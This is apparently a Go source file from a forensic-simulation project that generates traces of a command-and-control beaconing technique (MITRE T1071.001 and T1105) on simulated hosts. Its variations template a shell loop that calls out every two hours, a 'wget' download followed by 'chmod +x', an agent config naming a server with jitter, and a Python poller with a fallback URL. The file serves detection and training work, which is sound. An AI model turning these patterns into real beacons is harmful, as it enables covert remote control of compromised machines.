package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

var beacon = &Technique{
	Name: "beacon", Stage: stage.Control, ID: "T1071.001",
	Twin: "A metrics agent or an update check",
	Variations: []Variation{
		{Is: "a shell loop", Do: func(a *Act) {
			loop := a.write(a.programPath(), 0o755, a.script("while true; do", "  "+a.callout(), "  sleep 7200", "done"))
			keepCalling(a, loop.Values[0])
		}},
		{Is: "a downloaded program", ID: "T1105", Do: func(a *Act) {
			program := a.programPath()
			a.prepareFolder(program)
			at := a.run("wget -q -O " + program + " " + a.url())
			a.contacted(at)
			a.Traces[0].finished = true
			a.create(program, 0o755, at+sim.Second, a.client())
			a.Host.File(program).CTime = a.run("chmod +x " + program)
			keepCalling(a, program)
		}},
		{Is: "an agent with its settings apart", Do: func(a *Act) {
			program := a.programPath()
			a.install(program, sim.Program(a.Stream, "socket", "connect", "--config"))
			a.write(program+".conf", 0o600, "server = "+a.url()+"\ninterval = 7200\njitter = "+a.Number(5, 40)+"\n")
			keepCalling(a, program+" --config "+program+".conf")
		}},
		{Is: "a Python poller with a fallback", TestOnly: true, Do: func(a *Act) {
			text := "import time, urllib.request\nfor url in ['" + a.url() + "', '" + a.urlOf(a.newRemote()) + "']:\n    urllib.request.urlopen(url).read()\n    time.sleep(7200)\n"
			keepCalling(a, "python3 "+a.write(a.programPath()+".py", 0o644, text).Values[0])
		}},
	},
}

func keepCalling(a *Act, line string) {
	var calls []sim.Time
	for at := a.launch(line) + 2*sim.Hour; at < a.Host.End-sim.Minute; at += 2*sim.Hour + sim.During(a.Stream, 0, 9*sim.Second) {
		calls = append(calls, at)
	}
	a.contacted(calls...)
}
